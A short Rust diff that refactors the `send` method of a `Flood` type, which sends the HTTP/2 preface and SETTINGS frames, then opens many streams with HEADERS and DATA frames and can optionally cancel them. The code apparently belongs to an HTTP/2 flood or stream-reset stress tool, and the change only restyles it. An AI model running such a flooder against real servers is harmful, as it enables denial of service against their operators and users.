@@ -108,7 +108,10 @@ impl Flood {
 
     /// Fails if the server closes the connection. It grants no window beyond HTTP/2's first.
     pub fn send(&self, socket: &mut dyn Socket) -> io::Result<()> {
-        let (end_headers, ack, initial_window_size, cancel) = (4, 1, 4, 8_u32);
+        let end_headers = 4;
+        let ack = 1;
+        let initial_window_size = 4;
+        let cancel = 8_u32;
         socket.write_all(b"PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n")?;
         socket.write_all(&frame(SETTINGS, 0, 0, &[]))?;
         let settings = read_until(socket, SETTINGS)?;
@@ -134,9 +137,9 @@ impl Flood {
         let streams = (0..self.streams).map(|index| 2 * index + 1);
         for stream in streams.clone() {
             let mut bytes = frame(HEADERS, end_headers, stream, &block);
-            messages
-                .chunks(self.frame_length)
-                .for_each(|it| bytes.extend(frame(DATA, 0, stream, it)));
+            for payload in messages.chunks(self.frame_length) {
+                bytes.extend(frame(DATA, 0, stream, payload));
+            }
             socket.write_all(&bytes)?;
         }
         if self.cancels {
